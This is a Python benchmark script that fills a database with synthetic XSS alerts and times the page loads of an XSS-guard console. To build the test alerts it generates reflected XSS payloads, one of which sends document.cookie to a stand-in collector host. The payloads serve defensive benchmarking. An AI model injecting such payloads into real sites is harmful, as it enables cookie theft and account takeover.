"""Time the console's pages over many alerts: python benchmarks/console.py FILE|URL [ALERTS]

A new database is filled first. One that this script filled is used as it is.
"""

import itertools
import random
import statistics
import sys
import time
from pathlib import Path
from urllib.parse import urlencode

from fastapi.testclient import TestClient

from xssguard import Guard, Request
from xssguard.alerts.describe import describe
from xssguard.console.app import build_app
from xssguard.console.site import Site
from xssguard.console.store import alerts, users
from xssguard.console.store.database import DAY, Database, now
from xssguard.console.store.entries import to_entry
from xssguard.detect.bundle import Bundle

BATCH = 20_000
DAYS = 30
SENDERS = 100_000
TAGS = ("svg", "img src=x", "body", "details open", "video src=x", "input autofocus")
EVENTS = ("onload", "onerror", "onfocus", "ontoggle", "onclick")
CODE = ("alert(1)", "confirm(document.domain)", "fetch('//collector.example/'+document.cookie)")
PAGES = (
    *("/", "/?period=30d", "/?period=90d", "/alerts", "/alerts?q=ontoggle"),
    *("/alerts?q=in-no-alert", "/alerts?sender=10.0.0.1", "/alerts?label=attack"),
    *("/campaigns?period=30d", "/alerts/500", "/alerts/500/exception"),
)


def templates(guard):
    for number, parts in enumerate(itertools.product(TAGS, EVENTS, CODE, range(5))):
        query = urlencode({f"field{number % 40}": '"><{} {}={}>'.format(*parts)})
        request = Request("GET", f"/section{number % 300}/search?{query}", {"host": "shop.example"})
        alert = describe(
            guard.inspect(request), request, guard.route(request), "http", "SENDER", 403
        )
        yield to_entry(alert.model_copy(update={"observer": f"web-{number % 8}"}))


def fill(database, guard, total):
    """Through the store's own `add`. Half of the senders are a few scanners, half a long tail."""
    chance, kinds, start = random.Random(0), list(templates(guard)), now() - DAYS * DAY

    def entry(number):
        kind = kinds[int(len(kinds) * chance.random() ** 3)]
        n = chance.randrange(SENDERS if number % 2 else 20)
        sender, incident = f"10.{n >> 16}.{n >> 8 & 255}.{n & 255}", chance.randbytes(16).hex()
        return kind._replace(
            incident=incident,
            time=start + number * DAYS * DAY // total,
            sender=sender,
            words=kind.words.replace("sender", sender),
            alert=kind.alert.replace("SENDER", sender).replace(kind.incident, incident),
        )

    for first in range(0, total, BATCH):
        alerts.add(database, [entry(number) for number in range(first, min(first + BATCH, total))])


def main(location, total="1000000"):
    database, guard = Database(location), Guard()
    with database.reading() as connection:
        stored = alerts.last_id(connection)
    with database.reading() as connection:
        operators = users.everyone(connection)
    if not database.setting("benchmark") and (stored or operators):
        sys.exit("A console uses this database. Name a new one.")
    if not stored:
        started = time.process_time()
        fill(database, guard, stored := int(total))
        print(f"Filled in {time.process_time() - started:.0f} s of CPU.")
        database.set("benchmark", "yes")
    print(f"{stored:,} alerts. Milliseconds: median and worst of 5, and median CPU.")
    with TestClient(build_app(Site(database, guard, Bundle.load(), Path("runs")))) as client:
        name = f"benchmark-{len(operators)}"
        client.post("/login", data={"password": users.add(database, name, users.Role.ADMIN, name)})
        for page in PAGES:
            walls, cpus = [], []
            for _ in range(5):
                wall, cpu = time.perf_counter(), time.process_time()
                client.get(page, follow_redirects=False).raise_for_status()
                walls.append(1000 * (time.perf_counter() - wall))
                cpus.append(1000 * (time.process_time() - cpu))
            middle, worst = statistics.median(walls), max(walls)
            print(f"{page:28}{middle:7.0f}{worst:7.0f}{statistics.median(cpus):7.0f}")


if __name__ == "__main__":
    main(*sys.argv[1:] or sys.exit(__doc__))
